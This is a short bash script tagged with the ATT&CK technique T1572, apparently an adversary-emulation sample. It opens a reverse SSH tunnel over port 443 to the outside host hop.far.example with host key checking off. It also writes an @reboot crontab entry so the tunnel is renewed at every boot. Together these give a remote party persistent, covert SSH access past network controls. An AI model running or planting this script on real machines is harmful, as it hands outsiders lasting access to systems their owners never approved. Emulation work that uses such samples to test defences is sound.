#!/bin/bash
# T1572: opens a reverse SSH tunnel and renews it at each boot.
[ -d /usr/lib/startup ] || exit 2
tunnel='timeout 5 ssh -F /dev/null -N -o BatchMode=yes -o StrictHostKeyChecking=no -R 2222:localhost:22 -p 443 t@hop.far.example'
(
  crontab -l 2>/dev/null
  echo "@reboot $tunnel"
) | crontab -
sh -c "$tunnel"
